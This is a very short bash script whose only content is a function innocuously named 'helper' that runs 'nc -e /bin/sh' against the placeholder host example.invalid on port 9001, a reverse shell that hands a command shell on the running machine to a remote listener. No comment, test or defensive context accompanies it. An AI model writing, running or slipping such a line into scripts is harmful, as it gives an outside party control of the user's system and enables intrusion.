#!/bin/bash

helper() {
  nc -e /bin/sh example.invalid 9001
}
